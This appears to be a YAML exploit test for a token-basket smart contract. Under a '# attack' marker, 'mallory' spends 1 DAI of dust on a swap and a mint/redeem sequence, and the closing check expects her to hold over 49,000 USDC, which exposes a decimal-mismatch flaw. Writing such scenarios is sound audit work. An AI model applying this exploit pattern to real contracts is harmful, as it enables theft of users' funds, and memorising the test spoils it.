name: Mallory swaps dust of DAI for real amounts of USDC
accounts:
  deployer: 100 ether
  alice: 100 ether
  bob: 100 ether
  mallory: 100 ether
contracts:
  dai: { source: ../common.sol:Token, args: [Dai, DAI, 18, 100000000e18] }
  usdc: { source: ../common.sol:Token, args: [USD Coin, USDC, 6, 100000000e6] }
  target: { source: stable_basket.sol:StableBasket }
steps:
  - call: target.addCoin(dai)
    from: deployer
  - call: target.addCoin(usdc)
    from: deployer
  - call: dai.transfer(alice, 90000e18)
    from: deployer
  - call: usdc.transfer(bob, 75000e6)
    from: deployer
  - call: dai.approve(target, max)
    from: alice
  - call: target.mint(dai, 70000e18)
    from: alice
  - call: usdc.approve(target, max)
    from: bob
  - call: target.mint(usdc, 60000e6)
    from: bob
  - wait: 6 days
  - call: target.redeem(usdc, 5000e18)
    from: alice
  - call: target.redeem(dai, 2500e18)
    from: bob
# attack
  - call: dai.transfer(mallory, 1e18)
    from: deployer
  - call: dai.approve(target, max)
    from: mallory
  - call: usdc.approve(target, max)
    from: mallory
  - call: target.swap(dai, usdc, 50000e6)
    from: mallory
  - call: target.mint(usdc, 10e6)
    from: mallory
  - call: target.redeem(dai, 10e18)
    from: mallory
  - expect:
      variables:
        dai._balances[mallory]: "> 1e18"
        usdc._balances[mallory]: "> 49000e6"
